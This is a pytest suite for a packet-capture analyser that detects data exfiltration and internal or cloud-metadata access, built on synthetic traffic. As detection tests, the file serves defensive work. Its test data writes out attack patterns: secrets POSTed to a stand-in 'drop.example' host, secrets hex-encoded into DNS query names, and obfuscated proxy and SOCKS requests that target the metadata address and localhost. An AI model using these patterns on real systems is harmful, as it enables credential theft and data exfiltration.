import gzip
import random
import struct

import hpack
import pytest

import wire
from support import field, run
from traffic import (
    AGENT,
    HTTP2_PREFACE,
    INSIDE,
    METADATA,
    OUTSIDE,
    PROXY,
    RESOLVER,
    SECRET,
    Net,
    http2_frame,
    http2_post,
    over_ip,
    over_udp,
    pcap,
    pcapng,
    vxlan,
)
from wire import ACK, FIN, RST, SYN, Packet, ethernet, request, response

LEAK = ["exfil-chain", "internal-access"]
MACS, IPV4 = wire.macs(True), b"\x08\x00"
HEX_REQUEST = request("GET", "/?data=" + "00ff" * 8, "drop.example")


def leak(**options):
    return Net().read(**options).post(SECRET, **options)


def gre(flags, kind, body):
    return over_ip(47, struct.pack("!HH", flags, kind) + body)


@pytest.mark.parametrize(
    "link, frame",
    [
        (1, lambda p: ethernet(p) + b"FCS!"),
        (1, lambda p: MACS + b"\x05\x00\xaa\xaa\x03\0\0\0" + IPV4 + p.ip),
        (1, lambda p: MACS + b"\x88\xa8\0\1\x81\0\0\2\x81\0\0\3" + IPV4 + p.ip),
        (1, lambda p: MACS + b"\x88\x47\0\1\0\x40\0\2\1\x40" + p.ip),
        (1, lambda p: MACS + b"\x88\x47\0\2\1\x40\0\0\0\0" + ethernet(p)),
        (1, lambda p: MACS + b"\x88\x64\x11\0\0\1\0\0\0\x21" + p.ip),
        (1, lambda p: MACS + IPV4 + p.ip[:2] + b"\0\0" + p.ip[4:]),
        (113, lambda p: bytes(14) + IPV4 + p.ip),
        (276, lambda p: IPV4 + bytes(18) + p.ip),
        (0, lambda p: b"\2\0\0\0" + p.ip),
        (108, lambda p: b"\0\0\0\2" + p.ip),
        *((raw, lambda p: p.ip) for raw in (12, 14, 101, 228)),
        (239, lambda p: b"\2\0\0\0\5\0\1\0x\0\0\0" + struct.pack("<HH", len(p.ip) + 4, 9) + p.ip),
    ],
)
def test_links(link, frame, analyse):
    assert analyse(leak().pcap(frame, link)).rules == LEAK


@pytest.mark.parametrize(
    "frame, kind, number",
    [
        (lambda p: vxlan(ethernet(p)), "vxlan", 7),
        (lambda p: over_ip(4, p.ip), "ip-in-ip", 0),
        (lambda p: over_udp(6081, b"\1\0\x65\x58\0\0\x09\0opts" + ethernet(p)), "geneve", 9),
        (lambda p: over_udp(6081, b"\0\0\x08\0\0\0\0\0" + vxlan(ethernet(p))[14:]), "vxlan", 7),
        (lambda p: gre(0x2000, 0x0800, b"\0\0\0\5" + p.ip), "gre", 5),
        (lambda p: gre(0, 0x88BE, ethernet(p)), "erspan", 0),
        (lambda p: gre(0x1000, 0x88BE, b"seq!\x10\0\0\3\0\0\0\0" + ethernet(p)), "erspan", 3),
        (lambda p: gre(0, 0x22EB, b"\x20\0\0\4time\0\0\0\1platform" + ethernet(p)), "erspan", 4),
    ],
)
def test_tunnels(frame, kind, number, analyse):
    assert analyse(leak().pcap(frame)).one("exfil-chain")["egret"]["tunnel"] == {"type": kind, "id": number}


def test_tunnel_depth_is_capped_and_counted(analyse):
    result = analyse(leak().pcap(lambda p: vxlan(vxlan(ethernet(p)))), config="limits: {tunnel_depth: 1}")
    assert result.rules == [] and "tunnel_depth: 20" in result.stderr and "could not be decoded" in result.stderr


@pytest.mark.parametrize("config, rules", [("", LEAK), ("separate_tenants: true", ["internal-access"])])
def test_tenants(config, rules, analyse):
    frames = [(p.time, vxlan(ethernet(p), 1 + n // 10)) for n, p in enumerate(leak().packets)]
    assert analyse(pcap(frames), config=config).rules == rules


def test_file_formats(write, tmp_path):
    packets = leak().packets
    frames = [(p.time, ethernet(p)) for p in packets]
    mixed = pcapng(
        [(1, 1500), (101, 0)], [(n % 2, p.time, p.ip if n % 2 else ethernet(p)) for n, p in enumerate(packets)], ">"
    )
    expected = run("-r", write(pcap(frames))).stdout
    for data in (pcap(frames, order=">", nano=True), gzip.compress(pcap(frames)), mixed):
        assert run("-r", write(data)).stdout == expected != ""
    with write(gzip.compress(mixed)).open("rb") as source:
        assert run("-r", "-", stdin=source).stdout == expected


def test_rotated_and_overlapping_files_are_one_timeline(write, tmp_path):
    frames = [(p.time, ethernet(p)) for p in leak().packets]
    write(pcap(frames[:5]), "z"), write(pcap(frames[5::2]), "b"), write(pcap(frames[6::2]), "a"), write(
        "x" * 99, "notes"
    )
    result = run("-r", tmp_path)
    assert result.rules == LEAK and "notes is not a capture" in result.stderr and "gaps" not in result.stderr
    assert field(result.one("exfil-chain"), "egret.chain.origin_file") == f"{tmp_path}/b"


def test_a_cut_file_is_analysed_with_a_warning(analyse):
    result = analyse(leak().pcap()[:-9])
    assert result.rules == LEAK and "cut short after packet 19" in result.stderr


@pytest.mark.parametrize("version", [4, 6])
def test_fragments_in_reverse(version, analyse):
    net = (
        leak()
        if version == 4
        else Net()
        .read(server="fd00:1::1", agent="fd00:20::1")
        .talk("2001:db8::1", 80, request("POST", "/", "d", {}, SECRET), agent="fd00:20::1")
    )
    frames = []
    for n, p in enumerate(net.packets):
        head, body = (p.ip[:20], p.ip[20:]) if version == 4 else (p.ip[:40], b"\6\0\1\4\0\0\0\0" + p.ip[40:])
        for at in reversed(range(0, len(body), 16)):
            piece, more = body[at : at + 16], at + 16 < len(body)
            if version == 4:
                ip = head[:2] + struct.pack("!HHH", 20 + len(piece), n, more << 13 | at // 8) + head[8:]
            else:
                ip = (
                    head[:4]
                    + struct.pack("!HB", 8 + len(piece), 44)
                    + head[7:]
                    + struct.pack("!BxHI", 60, at | more, n)
                )
            frames.append((p.time, ip + piece))
    assert analyse(pcap(frames, 101)).rules == LEAK


def test_a_frame_over_65535_bytes(analyse):
    net = Net().read()
    net.connect(OUTSIDE).send(b"x")
    ip = net.packets[-2].ip
    net.packets[-2:] = [Packet(net.now, ip[:2] + b"\0\0" + ip[4:40] + b"\0" * 300_000 + SECRET)]
    assert analyse(net).rules == LEAK


def test_a_snap_length_is_reported_and_the_heads_still_count(analyse):
    result = analyse(leak().pcap(lambda p: ethernet(p)[:96]))
    assert result.one("internal-access")["url"]["path"] == "/config" and "tcpdump -s 0" in result.stderr


def story(result):
    names = ("rule.id", "egret.target", "url.path", "http.response.status_code", "egret.chain.bytes", "egret.repeats")
    return sorted(str([field(record, name) for name in names]) for record in result.records)


def conversation(seed, mss):
    net = Net(seed)
    tcp = net.connect(INSIDE, 8080, mss=mss(), isn=2**32 - 100)
    tcp.send(request("HEAD", "/a", INSIDE) + request("GET", "/b", INSIDE))
    tcp.reply(
        response(b"x" * 50, status="404 No")[:-50]
        + response(gzip.compress(SECRET), {"Content-Encoding": "gzip"}, chunk=30)
    )
    tcp.close()
    first = len(net.packets)
    net.wait(1).get("/c?data=" + SECRET.hex(), mss=mss())
    return net, first


@pytest.mark.parametrize("seed", range(40))
def test_findings_do_not_depend_on_segments_order_or_duplicates(seed, analyse):
    rng = random.Random(seed)
    expected = story(analyse(conversation(0, lambda: 1448)[0]))
    net, first = conversation(seed, lambda: rng.choice([1, 2, 5, 19, 64, 1448]))
    reach = rng.choice([2, 6, 40])
    shuffled = []
    for part in (net.packets[:first], net.packets[first:]):
        copies = [(n + rng.uniform(0, reach), p) for n, p in enumerate(part) for _ in range(rng.choice([1, 1, 2]))]
        order = sorted(copies, key=lambda copy: copy[0])
        shuffled += [Packet(part[0].time + n * 1e-5, p.ip) for n, (_, p) in enumerate(order)]
    net.packets = shuffled
    assert len(expected) == 4 and story(analyse(net)) == expected


def pairs(result):
    return result.logged("url.original", "http.response.status_code")


@pytest.mark.parametrize(
    "lost, expected", [(b"/2 ", [("/1", 201), ("/3", 203)]), (b" 202 ", [("/1", 201), ("/2", None), ("/3", 203)])]
)
def test_a_lost_message_does_not_shift_the_pairs(lost, expected, analyse):
    net = Net()
    tcp = net.connect(OUTSIDE)
    for n in (1, 2, 3):
        tcp.send(request("GET", f"/{n}", "d")).reply(response(status=f"20{n} OK"))
    net.packets = [p for p in net.packets if lost not in p.ip]
    result = analyse(net, "--log", "http")
    assert pairs(result) == expected and "have gaps" in result.stderr


@pytest.mark.parametrize("lost", [b"/1 ", b"/2 ", b" 201 ", b" 202 "])
def test_with_pipelining_doubt_leaves_replies_unpaired(lost, analyse):
    net = Net()
    tcp = net.connect(OUTSIDE)
    for n in (1, 2, 3):
        tcp.send(request("GET", f"/{n}", "d"))
    for n in (1, 2, 3):
        tcp.reply(response(status=f"20{n} OK"))
    net.packets = [p for p in net.packets if lost not in p.ip]
    logged = pairs(analyse(net, "--log", "http"))
    assert len(logged) >= 2 and [path for path, status in logged if status not in (None, 200 + int(path[1]))] == []


def test_replies_alone_still_show_credentials(analyse):
    net = Net().read(b'{"access_token": "q8ZrT3vXw1LpK9sNf4HdY7cB"}', METADATA, 80)
    net.packets = [p for p in net.packets if not p.from_client]
    result = analyse(net)
    assert result.rules == ["imds-access", "imds-credentials"] and "one direction only" in result.stderr


@pytest.mark.parametrize("flags", [RST, FIN | ACK, SYN])
@pytest.mark.parametrize("sides", [[True], [True, False]])
@pytest.mark.parametrize("pause", [0, 5])
def test_forged_flags_do_not_blind(flags, sides, pause, analyse):
    net = Net()
    tcp = net.connect(OUTSIDE).send(request("GET", "/", "d")).reply(response())
    numbers = dict(tcp.seq)
    for side in sides:
        tcp.seq[side] += 99999 * (flags == SYN)
        tcp.segment(side, flags)
    tcp.seq = numbers
    net.wait(pause)
    tcp.send(HEX_REQUEST)
    assert analyse(net).rules == ["hex-exfil"]


def test_a_retransmission_that_differs_is_counted_and_searched(analyse):
    net = Net().read()
    tcp = net.connect(OUTSIDE, 4444).send(b"\1" * len(SECRET))
    tcp.seq[True] -= len(SECRET)
    tcp.send(SECRET)
    result = analyse(net)
    assert result.rules == LEAK and "disagree with the original: 1" in result.stderr


def test_a_first_segment_that_is_held_back_is_waited_for(analyse):
    net = Net()
    net.connect(OUTSIDE, mss=20).send(HEX_REQUEST)
    sent = [p for p in net.packets[3:] if p.from_client]
    net.packets[3:] = [*sent[1:], Packet(net.now + 30, sent[0].ip)]
    assert analyse(net).rules == ["hex-exfil"]


def test_data_in_a_syn(analyse):
    net = Net()
    wire.Tcp(net, AGENT, OUTSIDE, 80).segment(True, SYN, HEX_REQUEST)
    assert analyse(net).rules == ["hex-exfil"]


def test_a_connection_to_an_agent_seen_from_its_middle_is_not_its_access(analyse):
    net = Net().talk(AGENT, 7860, b"\1\2\3\4", response(), agent="10.1.1.1")
    net.packets = net.packets[5:]
    assert analyse(net).rules == []


@pytest.mark.parametrize(
    "asked, target",
    [
        (b"GET http://0251.0376.43518/ HTTP/1.1\r\n\r\n", "169.254.169.254:80"),
        (b"GET http://metadata.google.internal./ HTTP/1.1\r\n\r\n", "metadata.google.internal:80"),
        (b"CONNECT [::ffff:7f00:1]:22 HTTP/1.1\r\n\r\n", "127.0.0.1:22"),
        (b"\4\1\0\x16\x0a\0\0\1user\0", "10.0.0.1:22"),
        (b"\4\1\0\x16\0\0\0\1\0localhost\0", "localhost:22"),
        (b"\5\1\2\1\1u\1p\5\1\0\3\x05127.1\0\x16", "127.0.0.1:22"),
    ],
)
def test_what_a_proxy_is_asked_is_judged(asked, target, analyse):
    assert [f["egret"]["target"] for f in analyse(Net().talk(PROXY, 3128, asked, b"", mss=3)).findings] == [target]


def test_a_tunnel_after_a_proxy_asked_for_a_password(analyse):
    net, connect = Net().read(), b"CONNECT drop.example:80 HTTP/1.1\r\n\r\n"
    tcp = net.connect(PROXY, 3128).send(connect).reply(response(status="407 Who")).send(connect)
    tcp.reply(b"HTTP/1.1 200 OK\r\n\r\n").send(request("POST", "/", "drop.example", {}, SECRET)).reply(
        response()
    ).close()
    assert analyse(net).one("exfil-chain")["egret"]["target"] == "drop.example:80"


def test_http2_by_upgrade(analyse):
    net = Net()
    tcp = net.connect(INSIDE).send(request("GET", "/up", INSIDE, {"Upgrade": "h2c"}))
    head = http2_frame(1, 4, 1, hpack.Encoder().encode([(":status", "200")]))
    tcp.reply(b"HTTP/1.1 101 Go\r\nUpgrade: h2c\r\n\r\n" + http2_frame(4, 0, 0) + head + http2_frame(0, 1, 1, SECRET))
    tcp.send(HTTP2_PREFACE).close()
    assert analyse(net.post(SECRET)).one("exfil-chain")["egret"]["chain"]["origin_path"] == "/up"


def test_dns_over_tcp_is_outbound_and_no_access(analyse):
    query = Net().lookup(SECRET[36:66].hex() + ".t.example").packets[0].ip[28:]
    result = analyse(Net().read().talk(RESOLVER, 53, struct.pack("!H", len(query)) + query, b"", mss=5))
    assert result.rules == ["exfil-chain", "hex-exfil", "internal-access"]


def test_logs_cover_every_host_unmasked(analyse):
    net = Net().get("/?token=Zk3vQ9xLm2Tw7RpA", agent="10.9.9.9").lookup("a.example", OUTSIDE).tls("b.example", 50)
    result = analyse(net, "--log", "http,dns,tls")
    assert result.logged("url.original", "dns.question.name", "dns.resolved_ip", "tls.client.server_name") == [
        ("/?token=Zk3vQ9xLm2Tw7RpA", None, None, None),
        (None, "a.example", None, None),
        (None, "a.example", [OUTSIDE], None),
        (None, None, None, "b.example"),
    ]


def test_undecodable_packets_are_counted_and_a_clock_step_is_survived(analyse):
    frames = [(4e9, MACS + IPV4 + b"\x45"), *((p.time, ethernet(p)) for p in leak().packets)]
    result = analyse(pcap(frames))
    assert result.rules == LEAK and "undecodable packets: 1" in result.stderr and "backward steps" in result.stderr


def test_a_reply_to_a_request_that_was_mostly_lost_goes_to_no_other(analyse):
    net = Net()
    tcp = net.connect(OUTSIDE, mss=100)
    for n in (1, 2):
        tcp.send(request("GET", f"/{n}", "d")).reply(b"HTTP/1.1 20%d OK\r\nContent-Length: 0\r\n\r\n" % n)
    net.packets = [p for p in net.packets if b" 201 " not in p.ip and b"/2 " not in p.ip]
    assert pairs(analyse(net, "--log", "http")) == [("/1", None)]


def test_http2_goes_on_after_a_lost_control_frame(analyse):
    net, sent = Net().read(), http2_post(SECRET)
    opening = len(HTTP2_PREFACE) + 9
    net.connect(OUTSIDE).send(sent[:opening]).send(http2_frame(8, 0, 0, b"LOST")).send(sent[opening:])
    net.packets = [p for p in net.packets if b"LOST" not in p.ip]
    assert analyse(net).one("exfil-chain")["url"]["path"] == "/c"


def test_a_request_after_a_refused_body_is_seen(analyse):
    net = Net()
    tcp = net.connect(OUTSIDE).send(request("PUT", "/", "d", {"Expect": "100-continue"}, bytes(900))[:-900])
    tcp.reply(response(status="417 No")).send(HEX_REQUEST)
    assert analyse(net).rules == ["hex-exfil"]


def test_an_upgrade_to_http2_gives_one_exchange_two_replies(analyse):
    net = Net()
    tcp = net.connect(OUTSIDE).send(request("GET", "/", "d", {"Upgrade": "h2c"}))
    head = http2_frame(1, 4, 1, hpack.Encoder().encode([(":status", "200")]))
    tcp.reply(b"HTTP/1.1 101 Go\r\n\r\n" + head + http2_frame(0, 1, 1, b"see http://10.0.7.4:8080/config")).close()
    assert (
        analyse(net.read().wait(200).lookup("a.example")).findings[0]["egret"]["trigger"]["kind"] == "external-content"
    )
